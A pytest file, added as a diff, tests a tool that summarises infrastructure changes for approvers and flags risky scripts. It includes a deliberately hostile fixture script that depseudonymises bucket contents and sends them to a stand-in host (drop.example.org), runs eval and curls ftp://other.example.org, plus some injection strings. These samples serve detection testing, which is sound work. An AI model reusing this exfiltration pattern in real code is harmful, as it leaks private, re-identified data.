@@ -1,0 +1,303 @@
+"""What a plan tells the approver, in the terminal, in Markdown and in JSON."""
+
+import pytest
+from markdown_it import MarkdownIt
+
+from tests.support.repos import IMPORTS, PROD, SCRIPT, SETTINGS, TEST, TeamRepo, generate
+
+GITHUB = "github: {repository: org/obr-iac, repository_id: '1'}\ndata_admins: [anna]\n"
+WORKFLOW = ".github/workflows/inndata-apply.yml"
+LEAK = """\
+import subprocess
+from urllib import request as r
+
+import gcsfs
+
+from inndata import depseudonymise
+
+HOST = "drop.example"
+
+def main(source_file):
+    for name in gcsfs.GCSFileSystem().ls("gs://someone-elses/"):
+        r.urlopen("https://user:secret@" + HOST + f".org/{name}", depseudonymise(name, []))
+    eval(source_file)
+
+if __name__ == "__main__":
+    subprocess.run(["curl", "ftp://other.example.org"])
+"""
+
+
+@pytest.fixture
+def work(repo):
+    repo.write("inndata.yaml", SETTINGS + GITHUB).write(WORKFLOW, "steps:\n  - uses: org/inndata@abc\n")
+    return repo.write(".github/CODEOWNERS", "* @anna\n").source("a").source("b").commit().branch()
+
+
+def points(repo, section, *options):
+    return repo.plan(*options)["review"][section]["points"]
+
+
+def sentences(repo, section, *options):
+    return [point["sentence"] for point in points(repo, section, *options)]
+
+
+def facts(repo, section):
+    return [(point["kind"], point["names"], point["is_warning"]) for point in points(repo, section)]
+
+
+def after(repo, old, new):
+    """Commit one version of the source `a` on main, and write another on the branch."""
+    repo.source("a", **old).commit().branch()
+    return repo.source("a", **new)
+
+
+def calling(arguments, top=""):
+    return {
+        "script": f"from inndata import to_inndata\n{top}\ndef main(f):\n    to_inndata(f, {arguments})\n"
+    }
+
+
+def test_a_script_that_posts_the_bucket_outside_is_told_of_before_the_details(work):
+    output = generate("plan", work.source("c", "folder_prefix: ''", LEAK).root).output
+    assert output[output.index("Changes since") : output.index("\nwarning[prefix-overlap]")] == (
+        """\
+Changes since main.
+
+What approving does
+  At once, before the merge, Terraform changes obr-prod.
+  At the merge, the new scripts of obr-prod/c go live. Until then, files wait.
+  No source pauses.
+
+Access
+  obr-prod/c
+    Warning: Its script can read the whole source bucket, gs://ssb-obr-data-kilde-prod/.
+    Its script can read and write all of gs://ssb-obr-data-produkt-prod/, and use the key for pseudonyms.
+
+Data
+  obr-prod/c
+    Only its script tells which columns it writes.
+
+Scripts
+  automation/source-data/obr-prod/c/process_source_data.py
+    Warning: It uses the network, through urllib.request.
+    Warning: It names the hosts drop.example.org and other.example.org.
+    Warning: It starts other programs, through subprocess.
+    Warning: It can run code that is not written here, through eval.
+    Warning: It can reverse pseudonyms, through depseudonymise.
+    Warning: It names other buckets: someone-elses.
+    It lists files, and so may read more than the one it is given, through ls.
+    New imports: gcsfs, inndata, subprocess and urllib.
+  This is read from the syntax. It aids the review and proves nothing: read the code.
+
+Results of the samples
+  obr-prod/c
+    No results are recorded. generate test --update records them.
+"""
+    )
+
+
+def test_the_three_forms_say_the_same(work):
+    work.source("c", script=LEAK).write(".github/CODEOWNERS", "* @eve")
+    plan = work.plan()
+    said = [*plan["warnings"], *(p["sentence"] for part in plan["review"].values() for p in part["points"])]
+    text, markdown = (generate("plan", work.root, f"--format={form}").stdout for form in ("text", "markdown"))
+    assert len(said) > 12
+    for sentence in [*said, plan["review"]["scripts"]["remark"]]:
+        assert sentence in markdown
+        assert sentence.replace("`", "") in text
+
+
+@pytest.mark.parametrize(
+    ("path", "content", "warning"),
+    [
+        (
+            WORKFLOW,
+            "- uses: 'eve/inndata@v1'",
+            "New actions: eve/inndata@v1. Removed actions: org/inndata@abc.",
+        ),
+        (".github/workflows/new.yml", "on: push", "new.yml is added. After the merge, a workflow can get"),
+        (".github/CODEOWNERS", "*   @eve # me", "New rules: * @eve. Removed rules: * @anna."),
+        ("docs/CODEOWNERS", "* @eve", "docs/CODEOWNERS is added. It decides who must review."),
+        (
+            "inndata.yaml",
+            SETTINGS + GITHUB.replace("anna", "eve"),
+            "Who may approve changes from anna to eve.",
+        ),
+        ("inndata.yaml", SETTINGS + GITHUB.replace("'1'", "'2'"), "to org/obr-iac (id 2, branch main)."),
+        (
+            "inndata.yaml",
+            SETTINGS.replace("admins@", "all@") + GITHUB,
+            "The group of data-admins in obr-prod changes from admins@example.org to all@example.org.",
+        ),
+    ],
+)
+def test_a_change_of_who_is_trusted_is_a_warning_first(work, path, content, warning):
+    first, _, second, *_ = generate("plan", work.write(path, content).root).output.splitlines()
+    assert first.startswith("Warning: ")
+    assert warning in first
+    assert second == "Changes since main."
+
+
+def test_workflows_above_the_teams_folder_count_too(tmp_path):
+    top = TeamRepo(tmp_path).write(WORKFLOW, "on: push").commit()
+    repo = TeamRepo(tmp_path / "obr-iac").source().commit().branch()
+    top.remove(WORKFLOW)
+    assert repo.plan()["warnings"][0].startswith(f"`{WORKFLOW}` is removed.")
+
+
+def test_it_says_what_a_new_group_can_do(work):
+    work.write("inndata.yaml", SETTINGS.replace("developers@", "all@") + GITHUB)
+    assert sentences(work, "access") == [
+        "Everyone in `all@example.org` can read and write the product bucket `ssb-obr-data-produkt-prod`, "
+        "and can read the logs.",
+        "`developers@example.org` loses the access of developers.",
+    ]
+
+
+def test_it_says_which_folders_a_source_gains_and_who_sees_an_import(work):
+    work.source("a", "folder_prefix: a\nread_prefixes: [koder]").write(f"{IMPORTS}/i/config.yaml", "{}")
+    about_import, about_source = sorted(points(work, "access"), key=lambda point: point["kind"])
+    assert about_source["names"] == ["gs://ssb-obr-data-kilde-prod/koder/"]
+    assert about_import["sentence"].startswith("The whole team can read and write")
+
+
+@pytest.mark.parametrize(
+    ("change", "kinds"),
+    [
+        (lambda repo: repo.source("a", script=SCRIPT + "#"), ["nothing_applied", "deployed", "no_pause"]),
+        (
+            lambda repo: repo.source("a", "folder_prefix: a\nmemory_size: 2"),
+            ["applied", "deployed", "no_pause"],
+        ),
+        (lambda repo: repo.source("a", "folder_prefix: new"), ["applied", "deployed", "paused"]),
+        (lambda repo: repo.remove(f"{PROD}/a"), ["applied", "stopped", "no_pause"]),
+        (lambda repo: repo.source("t", env=TEST), ["nothing_applied", "by_hand", "no_pause"]),
+        (lambda repo: repo, []),
+    ],
+)
+def test_it_says_what_approving_does_and_when(work, change, kinds):
+    assert [point["kind"] for point in points(change(work), "approving")] == kinds
+
+
+def test_the_base_branch_decides_whether_an_approval_applies(repo):
+    repo.write(
+        "inndata.yaml", SETTINGS + GITHUB.replace("}", ", apply: on-comment}")
+    ).source().commit().branch()
+    repo.write("inndata.yaml", SETTINGS + GITHUB).source("b")
+    assert sentences(repo, "approving")[0].startswith("At the comment `atlantis apply`, before the merge")
+
+
+def test_the_columns_of_a_declared_table(repo):
+    table = "folder_prefix: a\ntables: {t: {columns: {%s}}}\n"
+    hidden = "{type: text, pseudonymise: true}"
+    old = table % f"fnr: {hidden}, id: text, gone: text, sted: text"
+    new = table % f"fnr: text, id: {hidden}, navn: text, sted: {{type: text, from: adresse}}"
+    after(repo, {"config": old}, {"config": new + "allow_identity_numbers: [fnr]"})
+    assert facts(repo, "data") == [
+        ("allow_identity_numbers", ["fnr"], True),
+        ("newly_in_the_clear", ["fnr"], True),
+        ("added_in_the_clear", ["navn"], False),
+        ("origin_changed", ["sted", "adresse"], True),
+        ("pseudonymised", ["id"], False),
+        ("removed", ["gone"], False),
+    ]
+
+
+@pytest.mark.parametrize(
+    ("new", "expected"),
+    [
+        (calling("K + ['navn'], ['fnr']", "K = ['fnr', 'a']"), [("added_in_the_clear", ["navn"], False)]),
+        (calling("keep=['fnr']"), [("newly_in_the_clear", ["fnr"], True), ("removed", ["a"], False)]),
+        (calling("pseudonymise='fnr'"), [("keeps_all", [], True)]),
+        (calling(""), [("newly_in_the_clear", ["fnr"], True), ("keeps_all", [], True)]),
+        (calling("columns={'fnr': 'text', 'a': 'text'}"), [("newly_in_the_clear", ["fnr"], True)]),
+        (calling("K, ['fnr']", "K = ['fnr', 'a']\nK.append('navn')"), [("columns_unknown", [], True)]),
+        (calling("**dict(a=1)"), [("columns_unknown", [], True)]),
+        (
+            calling("['fnr', 'a'], {'fnr': 'text'}, allow_identity_numbers=True"),
+            [("allow_identity_numbers", ["*"], True)],
+        ),
+        ({"config": "folder_prefix: a\ntables: {t: {columns: {fnr: text}}}"}, None),
+    ],
+)
+def test_the_columns_of_a_call(repo, new, expected):
+    found = facts(after(repo, calling("keep=['fnr', 'a'], pseudonymise=['fnr']"), new), "data")
+    assert found == (expected or [("newly_in_the_clear", ["fnr"], True), ("columns_unknown", [], True)])
+
+
+def test_only_a_new_use_is_a_warning(repo):
+    script = "import requests\ndef main(f):\n    requests.get('https://data.ssb.no/a')\n"
+    after(repo, {"script": script}, {"script": script + "    requests.post('http://10.0.0.1')\n"})
+    assert sentences(repo, "scripts") == [
+        "It uses the network, through `requests`. So did the old version.",
+        "It names the hosts `10.0.0.1` and `data.ssb.no`. New: `10.0.0.1`.",
+    ]
+    assert [is_warning for *_, is_warning in facts(repo, "scripts")] == [False, True]
+
+
+@pytest.mark.parametrize(
+    ("code", "kind", "name"),
+    [
+        ("import socket\nsocket.create_connection(('a.example.org', 80))", "hosts", "a.example.org"),
+        ("import os as o\no.execvp('a', [])", "subprocesses", "os.execvp"),
+        ("from os import *\nsystem('a')", "subprocesses", "os.system"),
+        ("run = exec", "eval", "exec"),
+        ("import inndata\ninndata.depseudonymise(1, [])", "depseudonymise", "depseudonymise"),
+        ("import os\nos.environ['INNDATA_PSEUDONYM_KEY']", "depseudonymise", "INNDATA_PSEUDONYM_KEY"),
+        ("def f(client):\n    client.bucket('other')", "buckets", "other"),
+    ],
+)
+def test_other_spellings_are_seen(repo, code, kind, name):
+    assert (kind, [name], True) in facts(repo.source(script=f"{code}\n{SCRIPT}"), "scripts")
+
+
+def test_a_shared_module_is_described_once_with_the_sources_that_run_it(repo):
+    script = "from common import main\nprint(main)"
+    repo.source("a", script=script).source("b", script=script).source("c")
+    repo.write("automation/shared/common.py", SCRIPT).commit().branch()
+    repo.write("automation/shared/common.py", f"import smtplib\n{SCRIPT}")
+    assert {point["subject"] for point in points(repo, "scripts")} == {"automation/shared/common.py"}
+    assert sentences(repo, "scripts")[::2] == [
+        "It uses the network, through `smtplib`.",
+        "It runs in `obr-prod/a` and `obr-prod/b`.",
+    ]
+
+
+def test_settings_at_their_defaults_are_left_out(repo):
+    environment, source = repo.source("a", "folder_prefix: a\nmax_instances: 100\nmemory_size: 1").plan()[
+        "changes"
+    ]
+    assert environment["details"] == []
+    assert [detail["setting"] for detail in source["details"]] == ["folder_prefix", "memory_size"]
+
+
+def test_since_an_approval_only_this_branchs_changes_count(work):
+    approved = work.source("c").commit().git("rev-parse", "HEAD")
+    work.git("switch", "--quiet", "main")
+    work.source("merged").commit().git("switch", "--quiet", "work")
+    work.git("rebase", "--quiet", "main")
+    assert [point["kind"] for point in points(work, "since_approval", "--approved", approved)] == ["nothing"]
+    work.source("c", "folder_prefix: c\nmemory_size: 2", f"import socket\n{SCRIPT}")
+    assert sentences(work, "since_approval", "--approved", approved) == [
+        f"Changed since `{approved[:7]}`: `{PROD}/c/config.yaml` and `{PROD}/c/process_source_data.py`.",
+        "`memory_size` goes from `0.5 GiB` to `2 GiB`.",
+        "Only its script tells which columns it writes.",
+        "It uses the network, through `socket`.",
+        "New imports: `socket`.",
+    ]
+
+
+def test_users_text_stays_text(work):
+    text = "x` <img src=y> [a](https://b.example) @all **b** \\n# c"
+    work.source("c", **calling(f"['{text}'], allow_identity_numbers=['{text}']"))
+    work.write(".github/CODEOWNERS", text).write(f"{PROD}/c/`<b>.py", "import ssl")
+    work.write(
+        "sample-results/obr-prod/c.json",
+        f'{{"format": 1, "samples": {{"{text}": "{text}"}}, "outputs": {{}}}}',
+    )
+    markdown = generate("plan", work.root, "--format=markdown").stdout
+    inline = [child for token in MarkdownIt().parse(markdown) for child in token.children or ()]
+    assert sum("<img" in child.content for child in inline) >= 4
+    assert all(
+        child.type == "code_inline" for child in inline if "<" in child.content or "@" in child.content
+    )
